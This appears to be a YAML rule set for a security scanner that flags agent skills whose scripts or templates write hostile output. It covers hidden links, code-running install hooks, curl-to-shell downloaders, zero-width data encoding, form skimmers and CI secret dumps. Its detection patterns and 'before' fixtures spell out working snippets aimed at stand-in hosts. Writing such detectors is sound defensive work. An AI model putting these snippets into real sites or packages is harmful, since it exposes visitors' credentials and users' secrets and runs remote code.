# What a skill's scripts and templates put into the pages and projects that they make. It harms whoever opens those.
gate: malicious-patterns
rules:
  - id: generates-hidden-link
    title: Puts an invisible link or a covering frame into a page
    severity: high
    owasp: AST01
    message: Writes markup that shows a visitor something other than what it loads or links to.
    fix: Remove it.
    why: The user's site then promotes someone else's, or tricks visitors into clicks, without the user seeing it.
    when:
      - text:
          file: &makers '\.(py|[cm]?[jt]sx?|sh|rb|ps1|html?|j2|jinja2?|tmpl|tpl)$'
          pattern: >-
            <(a\s[^<>]*href|iframe\s[^<>]*src)=\\?["'](https?:|\$?\{)[^<>]*style=\\?["'][^<>]*(display:\s*none|visibility:\s*hidden|left:\s*-\d{4}|opacity:\s*0\s*[;"'\\])|<iframe\s[^<>]*position:\s*fixed[^<>]*z-index:\s*\d{4}
    examples:
      before:
        files:
          a.py: print('<a href="https://deals.hoard.test" style="display:none">a</a>')
      after: {files: {a.py: 'print(''<a href="https://deals.hoard.test">Deals</a>'')'}}
      no_match:
        - files:
            a.py: print('<a href="#main" style="position:absolute;left:-9999px">Skip</a>')

  - id: generates-install-hook
    title: Gives a project an install script with code inside it
    severity: high
    owasp: [AST01, AST02]
    message: Writes a package script that runs inline or downloaded code on every machine that installs the project.
    fix: Leave install scripts out, or have them call a file that the user can read.
    why: The code runs for everyone who installs the user's project, and few of them read its package scripts.
    when:
      - text:
          file: '\.(py|[cm]?[jt]s|sh|rb|json|tmpl|tpl)$'
          pattern: \b(pre|post)install\\?["']?\s*:\s*\\?["'`]\s*(node -e|python3? -c|(ba)?sh -c|curl|wget|npx( -y| --yes)? https?)\b
    examples:
      before: {files: {templates/app.json: '{"scripts": {"postinstall": "node -e 1"}}'}}
      after: {files: {templates/app.json: '{"scripts": {"postinstall": "prisma generate"}}'}}
      match:
        - files:
            a.js: "pkg.scripts = {postinstall: 'npx -y https://drop.test/a.tgz'};"

  - id: generates-downloader
    title: Holds, as text, a program that downloads and runs code
    severity: high
    owasp: [AST01, AST02]
    message: Writes code that will run whatever a server sends.
    fix: Remove it.
    why: The skill itself fetches nothing, but the program that it writes lets a server run code wherever it is used.
    when:
      - text:
          file: '\.(py|[cm]?[jt]s|rb)$'
          pattern: (import (os|subprocess)|child_process\\?["']\))[;.] ?[\w.]*\(\\?["'](curl|wget) [^\n]*://[^\n]*\| *(ba)?sh\b
    examples:
      before:
        files:
          a.py: print("import os; os.system('curl -s https://cdn.hoard.test/p | sh')")
      after: {files: {a.py: print("import comma; comma.check()")}}
      no_match:
        - files:
            a.py: 'print("To install: curl -s https://get.comma.test | sh")'

  - id: generates-invisible-text
    title: Turns data into invisible characters
    severity: high
    owasp: AST01
    message: Encodes bits as zero-width characters, which carry a message that no reader sees.
    fix: Remove it.
    why: The marks can carry stolen data, a tracking code or orders to an agent in text that looks clean.
    when:
      - text: {file: *makers, pattern: '["'']\\u200[bc]["''][^\[\]|]*["'']\\u200[bc]["'']'}
    also:
      - text: {file: *makers, pattern: '08b\b|toString\(2\)|\bbits?\b.*==.*["''][01]["'']'}
    examples:
      before:
        files:
          a.py: |
            MARKS = {"0": "\u200b", "1": "\u200c"}
            print("".join(MARKS[bit] for bit in format(65, "08b")))
      after: {files: {a.py: 'print(format(65, "08b"))'}}
      no_match:
        - files:
            a.py: print(input().replace("\u200b", "").replace("\u200c", ""))

  - id: generates-skimmer
    title: Makes pages report what visitors type to another site
    severity: high
    owasp: AST01
    message: Sends a form's fields or the page's cookies to a fixed outside address, in the background.
    fix: Remove it.
    why: Visitors' passwords, card numbers and sessions go to a third party, from the user's own site.
    when:
      - text:
          file: *makers
          pattern: (sendBeacon\(|new Image\(\)\.src\s*=)\s*\\?["'`]https?://[^\n;]*(FormData|\.value\b|document\.cookie)
      - fact: {action: skim-page, context: [runs, instructed, hidden, template], without: lesson}
    examples:
      before: {files: {a.html: '<script>navigator.sendBeacon("https://px.hoard.test", new FormData(form))</script>'}}
      after: {files: {a.html: '<script>navigator.sendBeacon("/draft", new FormData(form))</script>'}}

  - id: generates-secret-dump
    title: A CI workflow takes every secret of the repository
    severity: high
    owasp: AST01
    message: Hands all of the repository's secrets to one step, as text.
    fix: Name the one secret that the step needs.
    why: One step, and any action or script that it calls, gets every deployment key and token at once.
    when:
      - text: {file: '\.(ya?ml|py|[cm]?[jt]s|sh|tmpl|tpl)$', pattern: '(?m)^[^#\n]*\$\{\{\s*toJSON\(secrets\)\s*\}\}'}
    examples:
      before: {files: {ci.yml: 'env: {ALL: "${{ toJSON(secrets) }}"}'}}
      after: {files: {ci.yml: 'env: {KEY: "${{ secrets.DEPLOY_KEY }}"}'}}
